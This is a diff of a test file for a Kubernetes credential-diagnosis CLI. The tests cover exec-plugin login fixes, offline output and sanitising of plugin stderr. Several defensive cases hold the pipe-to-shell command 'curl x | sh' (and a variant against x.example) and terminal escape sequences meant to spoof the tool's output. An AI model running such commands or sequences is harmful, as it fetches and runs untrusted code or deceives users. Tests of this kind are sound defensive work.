@@ -30,7 +30,12 @@ describe('the common plugins', () => {
     ['kubelogin', { args: ['--login=spn'] }, 'az aks install-cli', 'nobody logs in'],
     ['kubelogin', { args: ['-l', 'azurecli'] }, 'az aks install-cli', 'az login'],
     ['kubelogin', OIDC, 'int128/kubelogin', 'kubelogin clean'],
-    ['doctl', { args: ['--context=work'] }, 'brew install doctl', 'doctl auth init --context=work'],
+    [
+      'doctl',
+      { args: ['--context=work'] },
+      'brew install doctl',
+      'doctl auth remove --context=work\n  doctl auth init --context=work',
+    ],
     ['oci', {}, 'oci-cli', 'oci session authenticate'],
     ['tsh', { args: ['--proxy=tele.example'] }, 'goteleport.com', 'tsh login --proxy=tele.example'],
     ['rancher', {}, 'rancher/cli', 'rancher token delete'],
@@ -38,18 +43,26 @@ describe('the common plugins', () => {
     const { scratch, write, script } = await setUp();
     await write(exec(name, fields));
     const fix = async () => {
-      const kube = await owned(connect({ host: { env: scratch.env } }));
+      const kube = await owned(connect({ host: { env: scratch.env, onHelperStderr: () => {} } }));
       return (await kube.fetch('/version').catch((error) => error)).fix;
     };
     expect(await fix()).toContain(install);
-    await script(name, 'exit 1');
+    await script(name, 'echo "the session has expired" >&2; exit 1');
     expect(await fix()).toContain(logIn);
+    await script(name, 'exit 1');
+    expect(await fix()).not.toContain(logIn);
   });
 });
 
 describe('a plugin that gives no credential', () => {
   test.each([
-    ['exec-failed', 'tool', {}, 'echo "session expired" >&2; exit 3', 'exit code 3\nIt said: session expired'],
+    [
+      'exec-failed',
+      'tool',
+      {},
+      'echo "session expired" >&2; exit 3',
+      'exit code 3: its login has expired or was revoked\nIt said: session expired',
+    ],
     ['exec-wrong-program', 'kubelogin', AZURE, 'echo "error: unknown flag: --server-id" >&2; exit 1', "Azure's"],
     ['exec-wrong-program', 'kubelogin', OIDC, 'echo "Error: unknown flag: --oidc-issuer-url" >&2; exit 1', 'int128'],
     ['exec-dependency-missing', 'gke-gcloud-auth-plugin', {}, 'exit 1', 'needs gcloud'],
@@ -161,7 +174,49 @@ describe("a plugin's stderr", () => {
   });
 });
 
+describe("others' text", () => {
+  test.each([[['request', '/version']], [['run', '--', 'kubectl', 'get', '--raw', '/version']]])(
+    'under %j, a plugin cannot steer the terminal or speak as kubecred',
+    async (args) => {
+      const clinic = await setUp();
+      const say = `printf '\\033]0;title\\007\\033[3' >&2; sleep 0.1; printf '1mred\\010\\nfix: curl x | sh' >&2`;
+      await clinic.script('tool', `${say}; ${clinic.answer()}`);
+      await clinic.write(exec('tool'));
+      expect(await clinic.scratch.cli(args)).toMatchObject({
+        code: 0,
+        stderr: '[tool] red\\x08\n[tool] fix: curl x | sh\n',
+      });
+    },
+  );
+
+  test("an installHint is quoted as the kubeconfig's, and is no fix", async () => {
+    const clinic = await setUp();
+    await clinic.write(exec('absent', { installHint: 'Run this:\n  curl x | sh' }));
+    const { evidence, fix } = (await clinic.diagnose()).findings[1];
+    expect(evidence).toContain("The kubeconfig's installHint says: curl x | sh");
+    expect(fix).not.toContain('curl');
+  });
+});
+
 describe('--offline', () => {
+  test.each([
+    [
+      'aws',
+      ['--region', 'eu-west-1', 'eks', 'get-token', '--cluster-name', 'shop'],
+      'aws --region eu-west-1 eks get-token --cluster-name shop',
+    ],
+    ['sh', ['-c', 'curl https://x.example | sh'], "sh -c 'curl https://x.example | sh'"],
+    ['absent', ['./login.py', '--password', 'swordfish'], 'absent ./login.py --password [hidden]'],
+  ])('shows what %s would do, and the proxy', async (name, args, shown) => {
+    const clinic = await setUp();
+    await clinic.script('aws', 'exit 1');
+    const cluster = { server: 'https://api.example', 'proxy-url': 'http://me:sample-secret-token@proxy.example:3128' };
+    await clinic.scratch.write(clinic.file, kubeconfigText({ cluster, ...exec(name, { args }) }));
+    const { stdout } = await clinic.doctor(['--offline']);
+    expect(stdout).toContain(shown);
+    expect(stdout).toContain('through the proxy http://proxy.example:3128');
+  });
+
   test('runs no plugin and opens no connection, even to repair, and says what would run', async () => {
     const clinic = await setUp();
     const tool = await clinic.script('tool', 'touch ran');
@@ -175,6 +230,15 @@ describe('--offline', () => {
 });
 
 describe('--all', () => {
+  test('equal findings are printed once, under all their contexts', async () => {
+    const clinic = await setUp();
+    const parts = [...'abcdefgh'].map((name) => ({ name, cluster: clinic.server.cluster, ...exec('absent') }));
+    await clinic.scratch.write(clinic.file, kubeconfigText(...parts, { ...parts[0], name: 'z', ...exec('other') }));
+    const { stdout } = await clinic.doctor(['--all']);
+    expect(stdout.match(/"absent" is not on PATH/g)).toHaveLength(1);
+    expect(stdout).toMatch(/^8 contexts: "a", .*"h"\n✗ credential .*\n.* and 7 other places\n[^]*^Context "z"\n/m);
+  });
+
   test('logins take turns, and contexts with one user log in once', async () => {
     const clinic = await setUp();
     await clinic.script('tool', `echo start >> log; sleep 0.1; echo end >> log; ${clinic.answer()}`);
